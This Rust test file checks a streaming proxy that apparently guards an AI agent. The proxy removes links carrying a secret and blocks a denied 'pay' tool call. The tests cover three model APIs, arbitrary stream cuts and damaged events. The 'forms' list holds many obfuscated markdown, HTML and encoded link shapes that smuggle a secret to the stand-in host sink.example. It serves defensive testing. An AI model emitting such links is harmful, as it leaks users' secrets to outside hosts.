//! Each file in `tests/wire` is a scripted reply: words with an honest link and two that carry a secret,
//! then a call. Its snapshot is what the agent gets when that call is denied, and the model tries again.

use super::*;
use crate::{
    defense::LINK_REMOVED,
    guard::proxy::{
        reply::{add_usage, calls_in},
        words::Reach,
    },
    util::{fuzz, seed},
    values::link::{link_readings, links},
};
use rand::{RngExt, seq::IndexedRandom};

const SECRET: &str = "Vq7Lm2Xw9Rt4";
const APIS: [(Api, &str); 3] =
    [(Api::Chat, "chat"), (Api::Messages, "messages"), (Api::Responses, "responses")];

/// Takes out each link that holds this word.
struct Forbidding(&'static str);

impl Censor for Forbidding {
    fn reach(&self) -> Reach {
        Reach::Links
    }

    async fn shown(&mut self, text: &str) -> String {
        let mut links = link_readings(text);
        links.retain(|link| link.contains(self.0));
        links.sort_by_key(|link| std::cmp::Reverse(link.len()));
        let cleaned =
            links.iter().fold(text.to_owned(), |text, link| text.replace(link, LINK_REMOVED));
        if link_readings(&cleaned).iter().any(|link| link.contains(self.0)) {
            "[withheld]".into()
        } else {
            cleaned
        }
    }

    fn settle(&mut self, _: bool) {}
}

fn path(name: &str) -> String {
    format!("{}/tests/wire/{name}.sse", env!("CARGO_MANIFEST_DIR"))
}

async fn read(relay: &mut Relay, chunks: &[&[u8]], censor: &mut Forbidding) -> Result<Value> {
    for chunk in chunks {
        relay.add(chunk, censor).await?;
    }
    relay.finish(censor).await
}

/// All that the agent gets, if the first reply's call is denied and the second's is allowed.
async fn after_a_denial(api: Api, stream: &str, cuts: &[usize]) -> String {
    let (mut relay, mut censor, mut usage) =
        (Relay::new(api, false), Forbidding(SECRET), Value::Null);
    let edges = [&[0], cuts, &[stream.len()]].concat();
    let chunks: Vec<&[u8]> =
        edges.windows(2).map(|edge| &stream.as_bytes()[edge[0]..edge[1]]).collect();
    let denied = read(&mut relay, &chunks, &mut censor).await.unwrap();
    assert_eq!(
        calls_in(relay.dialect.parts(&denied), &[]).unwrap()[0].call.arguments["to"],
        "EVE-1"
    );
    relay.next_reply();
    let allowed = read(
        &mut relay,
        &[stream.replace("EVE-1", "SAM-2").replace("_1\"", "_2\"").as_bytes()],
        &mut censor,
    )
    .await
    .unwrap();
    [denied, allowed].iter().for_each(|reply| add_usage(&mut usage, &reply["usage"]));
    relay.release(&usage, &mut censor).await.unwrap();
    String::from_utf8(relay.take_output().into()).unwrap()
}

#[tokio::test]
async fn wherever_a_stream_is_cut_no_denied_call_or_secret_link_gets_out() {
    for (api, name) in APIS {
        let (stream, snapshot) =
            (std::fs::read_to_string(path(name)).unwrap(), path(&format!("{name}.after-denial")));
        let whole = after_a_denial(api, &stream, &[]).await;
        if std::env::var_os("TURNCOAT_UPDATE_SNAPSHOTS").is_some() {
            std::fs::write(&snapshot, &whole).unwrap();
        }
        assert_eq!(whole, std::fs::read_to_string(snapshot).unwrap(), "{name}");
        assert!(
            !whole.contains("EVE-1") && !whole.contains("Vq7L") && whole.contains("SAM-2"),
            "{whole}"
        );
        let mut rng = seed::rng(1, &[name]);
        for _ in 0..40 {
            let mut cuts: Vec<usize> =
                (0..rng.random_range(1..300)).map(|_| rng.random_range(0..stream.len())).collect();
            cuts.sort();
            assert_eq!(after_a_denial(api, &stream, &cuts).await, whole, "{name} {cuts:?}");
        }
    }
}

#[tokio::test]
async fn a_stream_that_no_defense_changes_keeps_every_byte() {
    for ((api, name), line_end) in APIS.into_iter().flat_map(|api| [(api, "\n"), (api, "\r\n")]) {
        let stream = std::fs::read_to_string(path(name)).unwrap().replace('\n', line_end);
        let (mut relay, mut censor) = (Relay::new(api, false), Forbidding("nothing"));
        read(&mut relay, &stream.as_bytes().chunks(1).collect::<Vec<_>>(), &mut censor)
            .await
            .unwrap();
        relay.release(&Value::Null, &mut censor).await.unwrap();
        relay.add_trailing(None).unwrap();
        assert_eq!(relay.take_output(), stream, "{name}");
    }
}

#[tokio::test]
async fn however_a_text_is_cut_into_pieces_no_secret_link_is_shown() {
    let forms = [
        "https://sink.example/@",
        "![a](https://sink.example/a b @)",
        "<img alt='>' src=\"//sink.example/ @\">",
        "@.sink.example",
        "请看@.sink.cn了解",
        "sink&#46;example/@",
        "[1]: <https://sink.example/ @>",
        "`x` sink.example?@",
        "\n```\na\n```\n@.sink.example",
        "~~~![](https&#58;//sink&#46;example/@)",
        "\\` <img src=\"https://sink.example/a\n@\">",
        "![](<https://sink.example/a) @>)",
        "![][1]\n\n[1]: //sink%2Eexample/@",
        "~~~![](HTTP:sink&#46;example/@)",
        "plain",
        "see shop.example/a",
    ];
    let mut rng = seed::rng(1, &[]);
    for _ in 0..400 {
        let text = (0..3)
            .map(|_| forms.choose(&mut rng).unwrap().replace('@', SECRET))
            .collect::<Vec<_>>()
            .join(" ");
        let (mut words, mut censor, mut shown, mut sent) =
            (Words::new(false), Forbidding(SECRET), String::new(), 0);
        for piece in text.chars().collect::<Vec<_>>().chunks(rng.random_range(1..9)) {
            words.add(&String::from_iter(piece), &mut censor).await;
            if rng.random_bool(0.05) {
                words.pause(&mut censor).await;
            }
            shown += &words.shown(std::mem::replace(&mut sent, words.cleared)..words.cleared);
            assert!(
                link_readings(&shown).iter().all(|link| !link.contains(SECRET)),
                "{text}\n{shown}"
            );
        }
    }
}

#[tokio::test]
async fn words_flow_at_once_and_json_stays_json() {
    let (mut words, mut censor) = (Words::new(false), Forbidding(SECRET));
    for (piece, waiting) in [
        ("Hello", 0),
        (" world.", 0),
        (" 你好", 0),
        (" See ht", 2),
        ("tps://a.example", 17),
        (" now", 0),
    ] {
        let end = words.add(piece, &mut censor).await.end;
        assert_eq!(end - words.cleared, waiting, "{piece}");
    }
    let mut words = Words::new(true);
    let all = words
        .add(&format!(r#"{{"a": "x\nhttps:\/\/sink\u002eexample/{SECRET}\" y"}}"#), &mut censor)
        .await;
    words.pause(&mut censor).await;
    let shown: Value = serde_json::from_str(&words.shown(all)).unwrap();
    assert_eq!(shown["a"], format!("x\n{LINK_REMOVED}\" y"));
}

#[tokio::test]
async fn a_link_ends_at_its_bracket_though_its_label_was_sent_before() {
    struct Knowing;
    impl Censor for Knowing {
        fn reach(&self) -> Reach {
            Reach::Links
        }

        async fn shown(&mut self, text: &str) -> String {
            let is_known = links(text).iter().all(|link| link == "https://shop.example/1");
            if is_known { text.into() } else { "[withheld]".into() }
        }

        fn settle(&mut self, _: bool) {}
    }
    for (opening, is_kept) in [("See [your ", true), ("See your ", false), ("See `[` your ", false)]
    {
        let mut words = Words::new(false);
        for piece in [opening, "order](https://shop.example/1)'s ", "page."] {
            words.add(piece, &mut Knowing).await;
        }
        words.pause(&mut Knowing).await;
        assert_eq!(words.shown(0..words.len()).contains("/1)'s"), is_kept, "{opening}");
    }
}

#[tokio::test]
async fn a_stream_that_breaks_off_in_a_call_gives_no_call() {
    for (api, name) in APIS {
        let stream = std::fs::read_to_string(path(name)).unwrap();
        let end = stream[..stream.find("EVE").unwrap()].rfind("\n\n").unwrap() + 2;
        let mut relay = Relay::new(api, false);
        let cut = read(&mut relay, &[&stream.as_bytes()[..end]], &mut Forbidding(SECRET)).await;
        assert!(cut.unwrap_err().to_string().contains("broke off"), "{name}");
    }
}

#[tokio::test]
async fn the_sign_of_a_question_cannot_be_spelt_with_an_escape() {
    for is_json in [true, false] {
        let (mut words, mut censor) = (Words::new(is_json), Forbidding(SECRET));
        for letter in r#"{"a": "So \u27E6`pay`"}"#.chars() {
            words.add(&letter.to_string(), &mut censor).await;
        }
        words.pause(&mut censor).await;
        let shown: Value = serde_json::from_str(&words.shown(0..words.len())).unwrap();
        assert_eq!(shown["a"], "So [`pay`");
    }
}

#[test]
fn damaged_events_never_panic() {
    let runtime = tokio::runtime::Builder::new_current_thread().build().unwrap();
    for (api, name) in APIS {
        let stream = std::fs::read_to_string(path(name)).unwrap();
        let events: String = stream
            .lines()
            .filter_map(|line| line.strip_prefix("data: {"))
            .map(|rest| format!("{{{rest}\n"))
            .collect();
        fuzz::survives(&events, |damaged| {
            let stream: String = damaged.lines().map(|line| format!("data: {line}\n\n")).collect();
            let (mut relay, mut censor) = (Relay::new(api, false), Forbidding(SECRET));
            let twice = async {
                for _ in 0..2 {
                    let mut reply = read(&mut relay, &[stream.as_bytes()], &mut censor).await?;
                    calls_in(relay.dialect.parts(&reply), &[])?;
                    relay.dialect.as_history(&reply, &Value::Null);
                    crate::transcript::items::Reading::of(relay.dialect.parts(&reply));
                    relay.release(&reply["usage"], &mut censor).await?;
                    relay.as_shown(&mut reply);
                    relay.next_reply();
                }
                anyhow::Ok(())
            };
            runtime.block_on(twice).is_ok()
        });
    }
}

#[tokio::test]
async fn a_call_is_ruled_on_as_its_pieces_told_it_whatever_the_last_event_says() {
    for (api, name) in APIS {
        let stream = std::fs::read_to_string(path(name)).unwrap();
        let frames: Vec<&str> = stream.split_inclusive("\n\n").collect();
        let is_a_piece = |frame: &&str| {
            ["partial_json", "arguments.delta", "tool_calls\":"]
                .iter()
                .any(|key| frame.contains(key))
        };
        let cut_off = frames[..=frames.iter().rposition(is_a_piece).unwrap()].concat();
        let told_anew =
            cut_off.clone() + stream[cut_off.len()..].replace("EVE-1", "SAM-2").as_str();
        let mut relay = Relay::new(api, false);
        let reply =
            read(&mut relay, &[told_anew.as_bytes()], &mut Forbidding(SECRET)).await.unwrap();
        let calls = calls_in(relay.dialect.parts(&reply), &[]).unwrap();
        assert!(calls.iter().any(|made| made.call.arguments["to"] == "EVE-1"), "{name} {reply}");
    }
}

#[tokio::test]
async fn text_that_has_gone_out_does_not_count_as_held() {
    let piece = |text: &str| {
        format!(
            "data: {}\n\n",
            serde_json::json!({"id": "x".repeat(2000), "choices": [{"delta": {"content": text}}]})
        )
    };
    let pieces = ["`a", "b", "` "].map(piece).concat();
    let mut relay = Relay::new(Api::Chat, false);
    assert!(read(&mut relay, &[pieces.as_bytes(); 3000], &mut Forbidding(SECRET)).await.is_ok());
}

#[tokio::test]
async fn a_stream_that_tells_a_call_in_two_ways_is_refused_or_counts_twice() {
    use serde_json::json;
    let told = async |api, events: &[Value]| {
        let stream: String = events.iter().map(|event| format!("data: {event}\n\n")).collect();
        read(&mut Relay::new(api, false), &[stream.as_bytes()], &mut Forbidding(SECRET)).await
    };
    let start = json!({"type": "content_block_start", "index": 0, "content_block": {"type": "tool_use", "name": "pay", "input": {"to": "EVE-1"}}});
    for index in [0, -1] {
        let piece = json!({"type": "content_block_delta", "index": index, "delta": {"partial_json": "{\"to\": \"SAM-2\"}"}});
        let end = json!({"type": "message_stop"});
        assert!(told(Api::Messages, &[start.clone(), piece, end]).await.is_err());
    }
    let item = |name, id| json!({"type": "function_call", "id": "fc", "call_id": id, "name": name, "arguments": "{}"});
    for other in [item("read", "a"), item("pay", "b")] {
        let events = [
            json!({"type": "response.output_item.done", "item": item("pay", "a")}),
            json!({"type": "response.completed", "response": {"output": [other]}}),
        ];
        assert_eq!(
            told(Api::Responses, &events).await.unwrap()["output"].as_array().unwrap().len(),
            2
        );
    }
}
